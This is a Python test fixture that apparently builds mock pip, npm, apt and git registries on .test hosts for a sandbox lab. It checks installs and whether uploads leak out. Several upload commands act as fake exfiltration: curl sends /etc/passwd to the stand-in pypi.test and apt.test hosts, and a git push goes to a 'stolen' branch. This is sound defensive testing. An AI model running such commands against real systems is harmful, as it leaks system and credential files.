"""Package registries in the lab, each with its real client's commands to install and to upload.

`release(version)` publishes a version. `install` is a shell command that starts from nothing and
prints the version that it got. `upload` tries to send something. `uploads()` is what got through.
"""

import hashlib
import subprocess

import lab
from lab import services
from lab.packages import add_npm_package, add_wheel, put

FRESH = 'set -e; cd "$(mktemp -d "$HOME/try.XXXXXX")"; '
# Uploads would succeed, if they arrived.
ACCEPTING = "if ($request_method !~ ^(GET|HEAD)$) { return 200 '{}'; }"


class Registry:
    def uploads(self):
        return [line for line in self.server.served() if " PUT " in line or " POST " in line
                and not line.endswith(("/git-upload-pack", "/advisories/bulk"))]


class Pip(Registry):
    preset = "pypi@https://pypi.test/simple"
    install = (FRESH + "python3 -m pip install -q --no-cache-dir --disable-pip-version-check "
               "--retries 0 --index-url https://pypi.test/simple --target . greeting; "
               "python3 -c 'import greeting; print(greeting.VERSION)'")
    upload = "curl -fsS -F :action=file_upload -F content=@/etc/passwd https://pypi.test/legacy/"

    def __init__(self, world):
        self.server = services.nginx(world, "pypi.test", ACCEPTING)

    def release(self, version):
        add_wheel(self.server.root, "greeting", version)


class Npm(Registry):
    preset = "npm@https://npm.test/"
    NPM = ("npm --cache cache --registry https://npm.test/ --no-update-notifier --fetch-retries 0 "
           "--cafile ${NODE_EXTRA_CA_CERTS:-/etc/ssl/certs/ca-certificates.crt} ")
    install = (FRESH + "echo {} > package.json; " + NPM + "install plain @acme/scoped >&2; "
               "node -p 'v = require(\"plain\"); v == require(\"@acme/scoped\") && v'")
    upload = (FRESH + """echo '{"name": "plain", "version": "9.0.0"}' > package.json; """
              + NPM + "--//npm.test/:_authToken=x publish")

    def __init__(self, world):
        self.server = services.nginx(
            world, "npm.test", ACCEPTING + "location / { try_files $uri.json $uri =404; }")

    def release(self, version):
        for name in ("plain", "@acme/scoped"):
            add_npm_package(self.server.root, "https://npm.test", name, version)


class Apt(Registry):
    preset = "apt@http://apt.test/debian"
    install = FRESH + """
        mkdir -p etc/apt/apt.conf.d etc/apt/preferences.d var/lib/dpkg var/log/apt \\
            var/lib/apt/lists/partial var/cache/apt/archives/partial
        touch var/lib/dpkg/status
        echo 'deb [trusted=yes arch=all] http://apt.test/debian stable main' > etc/apt/sources.list
        echo "Dir \\"$PWD\\"; Dir::State::status \\"$PWD/var/lib/dpkg/status\\";
              DPkg::Options { --root=$PWD; --log=$PWD/log; --force-not-root; --force-bad-path };
              " > apt.conf
        export APT_CONFIG=$PWD/apt.conf
        apt-get -q update >&2; apt-get -qy install greeting >&2; cat greeting-version"""
    upload = "curl -fsS -T /etc/passwd http://apt.test/debian/pool/main/g/greeting/greeting_9.deb"

    def __init__(self, world):
        self.server = services.nginx(world, "apt.test", ACCEPTING)

    def release(self, version):
        tree, root = lab.directory("deb"), self.server.root / "debian"
        control = (f"Package: greeting\nVersion: {version}\nArchitecture: all\n"
                   "Maintainer: lab <lab@lab.test>\nDescription: a test\n")
        put(tree, "DEBIAN/control", control.encode())
        put(tree, "greeting-version", version.encode())
        name = f"pool/main/g/greeting/greeting_{version}_all.deb"
        (root / name).parent.mkdir(parents=True, exist_ok=True)
        subprocess.run(["dpkg-deb", "-Zgzip", "--root-owner-group", "-b", tree, root / name],
                       check=True)
        package = (root / name).read_bytes()
        index = (f"{control}Filename: {name}\nSize: {len(package)}\n"
                 f"SHA256: {_sha256(package)}\n").encode()
        put(root, f"dists/stable/main/binary-all/by-hash/SHA256/{_sha256(index)}", index)
        put(root, "dists/stable/Release", (
            "Suite: stable\nDate: Thu, 01 Jan 2015 00:00:00 UTC\nArchitectures: all\n"
            "Components: main\nAcquire-By-Hash: yes\n"
            f"SHA256:\n {_sha256(index)} {len(index)} main/binary-all/Packages\n").encode())


class Git(Registry):
    preset = "github:acme/app@https://git.test/"
    install = FRESH + "git clone -q https://git.test/acme/app.git .; cat version"
    upload = install + "; git push origin HEAD:refs/heads/stolen"

    def __init__(self, world, name="git.test"):
        self.server = services.git_http(world, name)

    def release(self, version):
        repository = self.server.root / "acme/app.git"
        if repository.exists():
            repository.rename(repository.with_name(f"before-{version}"))
        services.git_repository(repository, {"version": version})


def _sha256(content):
    return hashlib.sha256(content).hexdigest()
